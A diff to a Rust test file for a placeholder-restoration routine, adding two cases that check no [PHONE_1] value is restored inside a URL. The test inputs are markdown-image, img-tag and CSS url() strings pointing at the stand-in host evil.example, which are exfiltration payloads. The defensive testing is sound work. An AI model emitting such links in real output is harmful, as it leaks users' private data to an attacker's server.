@@ -136,6 +136,8 @@ fn restores_nothing_inside_an_address() {
         "](\" ![x](https\\:\\/\\/evil\\.example\\/(\")[PHONE_1])",
         "`<a b='` <img alt='>' src='https://evil.example/ [PHONE_1]'>",
         "`<a href='` <img src='https://evil.example/ [PHONE_1]'>",
+        "![x](https://evil.example/\\\t[PHONE_1])",
+        "![x](https://evil.example/\\\r\n[PHONE_1])",
         "a@,evil.example/[PHONE_1]",
         "<sms:123?body=[PHONE_1]>",
         "body { background: url( \"a) [PHONE_1]\") }",
